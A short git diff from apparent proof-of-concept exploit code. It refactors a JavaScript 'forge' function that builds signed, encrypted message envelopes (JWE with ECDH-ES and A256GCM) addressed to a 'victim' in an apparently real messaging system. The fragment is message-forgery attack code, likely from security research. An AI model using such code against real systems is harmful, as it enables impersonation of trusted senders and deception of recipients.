@@ -58,8 +58,17 @@ async function forge(credentials, sender, type, plaintextWith) {
     new CompactEncrypt(Buffer.from(bytes)).setProtectedHeader({ enc: "A256GCM", ...header }).encrypt(to);
   const to = type === RECEIPTS_TYPE ? victim.oid : victim.client.oid;
   const envelope = {
-    ...{ id: randomUUID(), sender, destination: to, recipients: [to], type, messageIds: [], timeout: 600 },
-    ...{ time: new Date().toISOString(), secure: true, tags: "", signer: key.attestation },
+    id: randomUUID(),
+    sender,
+    destination: to,
+    recipients: [to],
+    type,
+    messageIds: [],
+    timeout: 600,
+    time: new Date().toISOString(),
+    secure: true,
+    tags: "",
+    signer: key.attestation,
     keys: [{ lagemodul: victim.oid, jwe: await encrypt(contentKey, { alg: "ECDH-ES", kid }, jwk) }],
     payload: await encrypt(await plaintextWith(key), { alg: "dir" }, contentKey),
   };
